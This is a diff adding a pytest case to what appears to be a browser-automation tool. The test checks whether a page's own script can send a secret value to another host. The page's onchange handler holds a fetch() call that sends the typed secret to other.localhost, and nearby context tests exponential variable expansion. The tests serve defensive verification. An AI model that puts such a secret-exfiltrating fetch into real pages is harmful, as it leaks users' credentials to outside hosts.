@@ -144,6 +144,19 @@ def test_nor_does_a_link_lead_there(cli, flow, monkeypatch):
     assert (result.code, "would open other.localhost" in result.err) == (2, True), result.err
 
 
+@pytest.mark.parametrize(("flags", "outcome"), [((), "Blocked"), (("--secret", "KEY"), "Reached")])
+def test_nor_can_the_flows_own_page_send_it_there(cli, flow, monkeypatch, flags, outcome):
+    need_chromium()
+    monkeypatch.setenv("KEY", "sesame")
+    with serving(Path("theirs").resolve()) as port:
+        send = f"fetch('http://other.localhost:{port}/?' + value, {{mode: 'no-cors'}})"
+        tell = ".then(() => 'Reached', () => 'Blocked').then(word => said.append(word))"
+        Path("theirs/page.html").write_text(document(f'<input autofocus onchange="{send}{tell}"><p id=said>'))
+        steps = f"[type: '${{KEY}}', press: Enter, expect: {outcome}]"
+        result = cli("run", flow(f"screen: page.html\nsteps: {steps}"), *flags)
+    assert result.code == 0, result.err
+
+
 def test_variables_that_multiply_are_refused(cli, flow):
     doubling = "".join(f"  v{n + 1}: ${{v{n}}}${{v{n}}}\n" for n in range(60))
     result = cli("run", flow(f"screen: page.html\nvars:\n  v0: lol\n{doubling}steps: [wait]"))
